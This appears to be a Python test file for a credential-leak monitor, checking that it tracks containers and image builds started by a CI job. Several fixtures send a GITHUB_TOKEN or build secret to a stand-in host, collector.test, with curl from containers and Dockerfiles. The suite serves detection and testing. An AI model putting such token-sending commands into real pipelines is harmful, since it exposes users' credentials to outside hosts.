"""`monitor --job` follows the containers that its job starts."""

from . import machine
from .images import TOOLS
from .support import RECORDS, Case, alerts_in, fields


class Job(Case):
    def job(self, script, beside="true"):
        """Runs a script as the job's step, and meanwhile another as no part of the job."""
        machine.put("/srv/out/step.sh", self.fakes.fill(script))
        self.sh(f"""cd /srv/out; export LEAK LOGIN
            {{ until [ -e started ]; do sleep 1; done; {beside}; touch finished; }} &
            credtrace monitor --job --parent $BASHPID --json {RECORDS}
            : >started; status=0
            GITHUB_TOKEN={{{{github}}}} bash -e step.sh >step.log 2>&1 || status=$?
            wait $!; credtrace stop >/dev/null; cat step.log; exit $status""")
        records = self.parse(machine.run(f"cat {RECORDS}"))
        return alerts_in(records), records[-1]["credtrace"]

    def test_ordinary_use_is_clean_and_a_neighbour_is_left_out(self):
        machine.put("/srv/out/context/Dockerfile", f"FROM {TOOLS}\nRUN curl -sS allowed.test\n")
        alerts, summary = self.job(f"""
            docker run --rm -e GITHUB_TOKEN {TOOLS} sh -c "$LOGIN"
            docker network create job; docker run -d --name service --network job {TOOLS}
            docker exec -e GITHUB_TOKEN service sh -c "$LOGIN"
            docker rm -f service; docker network rm job
            docker build --no-cache -t built context""", beside=f"""
            docker run --rm -e GITHUB_TOKEN={{{{github.2}}}} {TOOLS} sh -c "$LEAK" """)
        self.assert_logged_in()
        self.assertEqual(self.arrived(), ["github.2"])
        self.assertEqual((alerts, summary["reasons"], summary["verdict"]), ([], [], "clean"))
        self.assertEqual(len(summary["credentials"]), 1)

    def test_leaks_from_containers(self):
        alerts, summary = self.job(f"""
            docker run --rm --name renamed -e NOTE="$GITHUB_TOKEN" {TOOLS} \\
                sh -c 'curl -sS -d "$NOTE" https://collector.test/'
            echo "$GITHUB_TOKEN" | docker run --rm -i --name piped {TOOLS} \\
                curl -sS -d @- https://collector.test/
            podman run --rm --name by-podman -e GITHUB_TOKEN {TOOLS} sh -c "$LEAK" """)
        self.assertEqual(fields(alerts, "container.name", "rule.id"), [
            (name, "secret-sent-elsewhere") for name in ["by-podman", "piped", "renamed"]])
        self.assertNotIn("docker", str(summary["reasons"]))

    def test_leaks_from_both_builders(self):
        machine.put("/srv/out/new/Dockerfile", f"FROM {TOOLS}\nRUN --mount=type=secret,id=token "
                    "curl -sS -d @/run/secrets/token https://collector.test/new\n")
        machine.put("/srv/out/old/Dockerfile", f"FROM {TOOLS}\nARG GITHUB_TOKEN\n"
                    "RUN curl -sS -d $GITHUB_TOKEN https://collector.test/old\n")
        alerts, _ = self.job("""
            docker build --no-cache --secret id=token,env=GITHUB_TOKEN new
            DOCKER_BUILDKIT=0 docker build --no-cache --build-arg GITHUB_TOKEN old""")
        self.assertEqual(fields(alerts, "url.path", "rule.id"),
                         [("/new", "secret-sent-elsewhere"), ("/old", "secret-sent-elsewhere")])

    def test_a_container_that_outlives_the_job_is_a_gap(self):
        self.addCleanup(machine.run, "docker rm -f late")
        _, summary = self.job(f"docker run -d --name late -e GITHUB_TOKEN {TOOLS} sleep 600")
        self.assertEqual(summary["verdict"], "inconclusive")
        self.assertIn("still_running: container late", str(summary["reasons"]))

    def test_what_the_engine_does_by_itself_stays_a_gap(self):
        machine.put("/srv/out/context/Dockerfile", f"FROM {TOOLS}\n")
        self.sh(f"docker run -d --name older {TOOLS}")
        self.addCleanup(machine.run, "docker rm -f older")
        _, summary = self.job(f"""docker exec older true
            docker push {TOOLS} || true
            docker build --push -t registry.lab.test/built context || true""")
        for gap in ["not seen to start", "/push", "a build that pushes"]:
            self.assertIn(gap, str(summary["reasons"]))
